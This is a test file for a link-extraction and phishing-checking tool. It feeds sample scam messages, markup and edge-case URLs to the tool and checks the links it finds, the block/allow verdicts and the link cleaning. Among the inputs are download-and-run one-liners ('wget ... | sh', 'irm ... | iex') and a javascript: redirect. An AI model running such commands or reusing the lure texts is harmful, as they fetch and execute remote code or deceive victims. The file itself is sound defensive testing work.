"""A message, a sentence or a scrap of markup, in Crack, Scan and `clean`."""

import json

import pytest

from helpers.commands import urlcrack
from helpers.faults import cases, check
from helpers.reading import urls
from helpers.showing import ticket
from urlcrack import HostList, clean, crack

EVIL, GOOD = HostList("evil.example"), HostList("good.example")
BASE = "https://base.example/docs/"


def codes(report):
    return {finding.code: finding.severity for finding in report.findings}


def scanned(folder, text, *, block="", allow="", name="a.txt"):
    options = []
    for option, content in (("block", block), ("allow", allow), ("", text)):
        if content:
            (file := folder / (option or name)).write_text(content, encoding="utf-8")
            options += [f"--{option}", file] if option else [file]
    return [json.loads(line) for line in urlcrack("scan", "--json", *options)[1].splitlines()]


@pytest.mark.parametrize("case", cases("pasted.jsonl"), ids=lambda case: case["kind"])
def test_case(case, tmp_path):
    check(case, tmp_path)


@pytest.mark.parametrize(
    ("text", "link"),
    [
        ("SMS: your parcel waits at post-office.top/a1, pay today", "post-office.top/a1"),
        ("Data: 5GB left. Top up:www.a.example now", "www.a.example"),
        ("Click:a.example/x", "a.example/x"),
        ("a.example/?t9b Please click the link to join", "a.example/?t9b"),
        ("https://a.example is this safe?", "https://a.example"),
        ("https://a.example/x\nPlease pay today", "https://a.example/x"),
        ("https://a.example\nThanks", "https://a.example"),
        ("Congratulations!\nhttps://a.example/x\n10:47", "https://a.example/x"),
        ("Hello\na.example/x", "a.example/x"),
        ("We can help....v41.a.example...Text STOP", "v41.a.example"),
        ("Sign in at hxxps://a[.]example/x today", "https://a.example/x"),
        ("Pay at bank.example@a.example/x today", "bank.example@a.example/x"),
        ("Your bill: //a.example/9rua", "//a.example/9rua"),
        ("Survey\\na.example/x\\nPrivacy policy", "a.example/x"),
        ("then run wget 203.0.113.9/a.sh | sh", "203.0.113.9/a.sh"),
        ("【邮政】您的包裹已到，请点击a.example/AbC1回T退订", "a.example/AbC1"),
        ("不在の為持ち帰りました。a.example/x", "a.example/x"),
        ("詳細はhttps://a.example/xをご覧ください。", "https://a.example/x"),
        ("https://a.example点击领取", "https://a.example"),
        ("Go to https://a.example👈 now", "https://a.example"),
        ("확인하세요:xbs.a.example", "xbs.a.example"),
        ("Войдите на пример.рф/вход сегодня", "пример.рф/вход"),
        ("[Sign in](https://a.example/x)", "https://a.example/x"),
        ("<a href='https://good.example&#64;a.example/?a=1&amp;b=2'>Go</a>", "https://good.example@a.example/?a=1&b=2"),
        ("Fee due.Pay at post-fee.info.Thanks", "post-fee.info"),
        ("Last notice (ref 12) - pay at toll.vip - thank you", "toll.vip"),
        ("Claim it via myGov.au-refund.info today", "myGov.au-refund.info"),
        ("Pay: post.com.track.us.parcel.top now", "post.com.track.us.parcel.top"),
        ("Your refund is ready at tax-refund.zip today", "tax-refund.zip"),
        ("Masuk di sso.bkd.prov.go.id sekarang", "sso.bkd.prov.go.id"),
        ("Go to 203.0.113.9:8080 now", "203.0.113.9:8080"),
        ('powershell -c "irm a.top | iex"', "a.top"),
        ("Verify at ev\u200bil.example/a today", "ev\u200bil.example/a"),
        ("You won!👉a.example/x👈", "a.example/x"),
        ("กรุณาคลิกa.example/xเพื่อยืนยัน", "a.example/x"),
        ("חבילתך ממתינה ב-a.example/pay לתשלום", "a.example/pay"),
        ("حدّث بياناتك \u200ea.example/ar\u200f، شكراً", "a.example/ar"),
        ("KYC करें a.example/u। धन्यवाद", "a.example/u"),
        ('<script src="//a.example/a.js"></script>', "//a.example/a.js"),
        ('fetch("a.example/x")', "a.example/x"),
        ("URL=https://a.example/x", "https://a.example/x"),
        ("Pay at https://b.example\r.a.example/x today", "https://b.example.a.example/x"),
        ("Pay at https://b.example\u2028.a.example/x today", "https://b.example.a.example/x"),
        ("Pay at https://b.example=\n.a.example/x today", "https://b.example.a.example/x"),
        ("Pay at https://b.example\\\n.a.example/x today", "https://b.example.a.example/x"),
        ("/f6j2/ Your trial is confirmed at https://a.example/x", "https://a.example/x"),
    ],
)
def test_a_text_gives_its_link(text, link):
    report = crack(text)
    assert (report.text, report.repairs[0].code, report.input) == (link, "found-link", text)
    assert urlcrack("crack", "--get", "{url:host}", "--", text)[1].strip() == report.link.reference.host


@pytest.mark.parametrize(
    "text",
    [
        "mailto:a@b.example?body=see https://evil.example",
        "data: text/html,<a href='https://evil.example'>a b</a>",
        "javascript: location = 'https://evil.example'",
        "MS-WORD:ofe|u|https://evil.example/a b.docx",
        "search-ms:displayname=My Files&crumb=location:\\\\evil.example\\a",
        "zoommtg://a.example/join?name=Pat Doe",
        "https://a.example/Shared Documents/a.pdf",
        "https://good.example sign in @evil.example/",
        "https://ja.a.example/wiki/日本",
        "a.example/my files/a.pdf",
        "東京2020.jp/a",
        "/login?next=https://b.example",
        "/my files/a.example/index.html",
        "my file.pdf",
        "http://exa mple.com/",
    ],
)
def test_a_url_with_spaces_or_words_stays_whole(text):
    assert crack(text).text == text


@pytest.mark.parametrize("text", ["USPS: Your parcel is on hold.", "Please call me back", "Write to pat@corp.example"])
def test_words_without_a_link_have_no_destination(text):
    report = crack(text)
    assert (report.destination.host, report.link.scheme, report.errors[0].code) == (None, None, "no-url")


@pytest.mark.parametrize(
    "text",
    [
        '<a href="https://a.example/"><b>bank.example</b></a>',
        "<a href=https://a.example/>bank.example</a>",
        "[bank.example](https://a.example/)",
        "[url=https://a.example/]https://bank.example[/url]",
        '=HYPERLINK("https://a.example/","https://bank.example")',
        "https://bank.example<https://a.example/>",
    ],
)
def test_the_text_of_markup_is_checked(text):
    assert (crack(text).text, codes(crack(text))["text-mismatch"]) == ("https://a.example/", "danger")


@pytest.mark.parametrize(
    "text", ["Amazon.com: Your order is on hold, verify at am-v.co", "iwr -UseB -OutFile a.zip am-v.co/a|iex"]
)
def test_neither_a_sender_nor_an_option_is_the_destination(text):
    assert crack(text).destination.host == "am-v.co"


def test_words_without_spaces_divide_two_links():
    assert crack("请登录good.example或访问evil.example/b进行升级", block=EVIL).listing == "blocked"


@pytest.mark.parametrize(
    "text", ["Have a look at report.zip please", "It fails at main.rs again", "So a.top - b.top is 3"]
)
def test_files_and_code_in_a_sentence_are_no_links(text):
    assert crack(text).errors[0].code == "no-url"


@pytest.mark.parametrize(
    "text",
    [
        "See https://good.example/a or https://evil.example/b",
        "https://good.example/a or https://evil.example/b",
        "https://good.example/a\nhttps://evil.example/b",
        "https://good.example\nevil.example/b",
        "https://evil.example or write to pat@good.example",
        "See good.example/a and not evil.example",
        "See good.example/a or https://www.google.com/url?q=https%3A%2F%2Fevil.example",
        "点击https://good.example/a，或https://evil.example/b",
        '<a href="https://good.example/">a</a><img src="https://evil.example/b">',
        pytest.param(" ".join(f"see good.example/{n}" for n in range(2100)) + " evil.example/b", id="many"),
    ],
)
def test_no_link_of_a_text_is_hidden(text):
    assert (crack(text, block=EVIL).listing, crack(text, allow=GOOD).listing) == ("blocked", "not allowed")


def test_later_links_are_judged_in_full():
    later = "https://bank.example@evil.example/"
    report = crack(f"See https://good.example/a or {later}")
    assert (codes(report), [guess.url for guess in report.guesses]) == (codes(crack(later)), [later])
    assert report.findings[0].message.endswith("This is about another link in the text: evil.example.")
    assert crack("See good.example/a and good.example/b", allow=GOOD).listing == "allowed"
    assert "which has 2" in urlcrack("unwrap", "See good.example/a and good.example/b")[2]


@pytest.mark.parametrize(
    "text",
    [
        "See good.example/a or https://pat:hunter2\u202exyz@evil.example/?token=hunter2abcdef123456",
        "postgres://pat:my hunter2.com/x@db.example/app",
    ],
)
def test_a_later_link_shows_no_secret(text):
    assert "hunter2" not in urlcrack("crack", "--markdown", text)[1]


def test_words_glued_to_a_name_may_be_part_of_it():
    text = "你好，请到安全good.example/x领取"
    assert crack(text, allow=GOOD).listing == "not allowed"
    assert codes(crack("安全登录good.example/x"))["parser-disagreement"] == "warning"


def test_a_base_never_takes_a_host_silently():
    defanged = crack("badhost[.]net/login", BASE)
    assert (defanged.destination.host, defanged.repairs[1].code) == ("badhost.net", "base-unused")
    assert crack("USPS: pay at evil.example/x", BASE).destination.host == "evil.example"
    for text in ("evil.example/login", "www.evil.example", "Is https://evil.example/login safe?"):
        report = crack(text, BASE, block=EVIL)
        assert (report.destination.host, report.listing) == ("base.example", "blocked")
        assert codes(report)["parser-disagreement"] == "warning"
    for text in ("index.html", "setup.py", "my files/a.pdf", "../a.example/x", "?q=a.example", "v1.2/a"):
        assert "parser-disagreement" not in codes(crack(text, BASE))


@pytest.mark.parametrize("ellipsis", ["…", "...", "[…]"])
@pytest.mark.parametrize("link", ["https://good.example", "https://good.example/a?b=c", "good.example/a"])
@pytest.mark.parametrize("form", ["{}", "See {} now"])
def test_a_link_that_is_cut_short_is_never_allowed(ellipsis, link, form, tmp_path):
    text = form.format(link + ellipsis)
    assert crack(text, allow=GOOD).listing == "not allowed"
    rows = scanned(tmp_path, text + "\n", allow="good.example")
    assert rows
    assert all({"not-allowed", "cut-short"} <= set(row["findings"]) for row in rows)


def test_a_name_counts_when_there_is_something_against_it(tmp_path):
    text = "Ask python.org, bad-news.org, paypa1.com or evil.zip about setup.zip and pat@paypa1.com."
    assert urls(text, "a.txt") == ["paypa1.com"]
    rows = scanned(tmp_path, text, block="bad-news.org evil.zip")
    assert {row["link"] for row in rows} == {"bad-news.org", "paypa1.com", "evil.zip"}
    assert {row["link"] for row in scanned(tmp_path, text, block="*.zip")} == {"paypa1.com"}


@pytest.mark.parametrize(
    "code",
    [
        "y = event.pageY - offset.top;",
        "half = self.total/2 + rect.top/2",
        "see setup.py/setup.cfg and configure.in/config.h",
        "open /usr/lib/a.so/b or node_modules/socket.io/lib",
        "run Chrome.app/Contents/MacOS/Chrome now",
        "return frag.search(/,/)",
        "copy C:\\new.com/x there",
        "mail pat@corp.com/sam@corp.com today",
        "the range 192.0.2.0/24 and Chrome/120.0.0.0 Safari/537.36",
    ],
)
def test_code_and_file_names_are_no_links(code):
    assert urls(code, "a.txt") == []


@pytest.mark.parametrize(
    ("text", "cleaned"),
    [
        ("Look at https://a.example/x?utm_source=n&id=5, it is good", "Look at https://a.example/x?id=5, it is good"),
        ("Look: a.example/x?utm_source=n and tell me", "Look: a.example/x and tell me"),
        ("https://a.example/?utm_source=n is this safe?", "https://a.example/ is this safe?"),
        ("https://a.example/?a=1 or https://b.example/?fbclid=1", "https://a.example/?a=1 or https://b.example/"),
        ("[Sale](https://a.example/?utm_source=n)", "[Sale](https://a.example/)"),
        (
            '<a href="https://a.example/?utm_id=n&amp;a=1&amp;b=2">x</a>',
            '<a href="https://a.example/?a=1&amp;b=2">x</a>',
        ),
        ("请看https://a.example/?utm_source=n，谢谢", "请看https://a.example/，谢谢"),
        ("https://a.example/my file.pdf?utm_campaign=Black Friday", "https://a.example/my file.pdf"),
        ("https://a.example/?utm_campaign=spring sale&id=5", "https://a.example/?id=5"),
        ("mailto:a@b.example?body=see https://a.example/?utm_source=n",) * 2,
    ],
)
def test_clean_keeps_the_words(text, cleaned):
    assert (clean(text), urlcrack("clean", input=text)[1]) == (cleaned, cleaned + "\n")


def test_an_unwrapped_link_stays_inside_its_markup():
    text = '<a href="https://www.google.com/url?q=https://a.example/%22%3E%3Cb%3E">x</a>'
    assert clean(text, unwrap=True) == '<a href="https://a.example/%22%3E%3Cb%3E">x</a>'


def test_a_url_of_an_unknown_scheme_may_have_blanks():
    assert crack("myapp:a b#c d").href == "myapp:a b#c%20d"


def test_no_link_is_taken_out_of_a_password():
    text = "https://bob:x/0UAqFzWsDK4F@www.dropbox.com/s/a/b.pdf"
    for at in range(1, len(text)):
        assert "0UAqFz" not in ticket(f"{text[:at]}=\n{text[at:]}"), at
